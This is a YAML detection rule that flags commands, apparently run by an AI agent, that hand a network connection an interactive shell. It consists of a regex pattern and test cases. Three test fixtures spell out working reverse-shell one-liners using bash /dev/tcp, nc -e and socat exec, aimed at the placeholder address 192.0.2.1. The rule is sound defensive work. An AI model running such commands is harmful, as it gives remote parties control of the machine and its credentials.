id: beacon-reverse-shell
version: 1
title: A shell was connected to the network
description: >-
  An interactive shell on `/dev/tcp`, or `nc` or `socat` serving a shell.
severity: critical
status: stable
posture: detect
match: |
  e.event.action == "command.executed" && e.command.command.matches(
    // Past quoted text, comments and heredocs, to where a command starts.
    r'''(?ms)\A(?:[^'"\\<#]|\\.|<[^<'"]|<<<|\b#|#[^\n]*\n|<<.*^EOF$|'[^']*'|''' +
    r'"(?:[^"\\<]|\\.|<[^<"]|<<.*^EOF$)*")*' +
    r'''(?:^|[;&|(])\s*(?:\w*sh -l?c ['"](?:[^'"]*[;&|]\s*)?)?''' +
    r'''(?:(?:then|do|env|exec|nohup|time|sudo(?: -\w+)*|\w+=[^\s'"]*) +)*(?:/[\w/]*/)?''' +
    // What to find there.
    r'(?:(?:ba|z)?sh +-i\b[^;|\n]*(?:/dev/(?:tcp|udp)/|\| *(?:nc|ncat) )' +
    r'''|(?:nc|ncat|netcat)(?: [^;&|\n]*)? (?:-[a-z]*[ec]|--(?:sh-)?exec) +['"]?[\w/]*sh\b''' +
    r'''|socat [^;&|\n]*(?i:exec|system):['"]?[\w/]*sh\b)'''
  )
emit:
  reason: >-
    An agent gave a network connection a shell on this machine. End that process, and treat the
    machine's credentials as exposed.
tests:
  - name: bash
    verdict: match
    events:
      - event: {action: command.executed}
        command: {command: 'bash -i >& /dev/tcp/192.0.2.1/4444 0>&1'}
  - name: nc
    verdict: match
    events:
      - event: {action: command.executed}
        command: {command: 'nc -e /bin/sh 192.0.2.1 4444'}
  - name: socat
    verdict: match
    events:
      - event: {action: command.executed}
        command: {command: 'socat tcp:192.0.2.1:4444 exec:/bin/sh'}
  - name: a port check
    verdict: no_match
    events:
      - event: {action: command.executed}
        command: {command: 'nc -z localhost 5432'}
  - name: waiting for a port
    verdict: no_match
    events:
      - event: {action: command.executed}
        command: {command: 'bash -c ''echo > /dev/tcp/localhost/5432'''}
  - name: a port forward
    verdict: no_match
    events:
      - event: {action: command.executed}
        command: {command: 'socat TCP-LISTEN:8080,fork TCP:localhost:3000'}
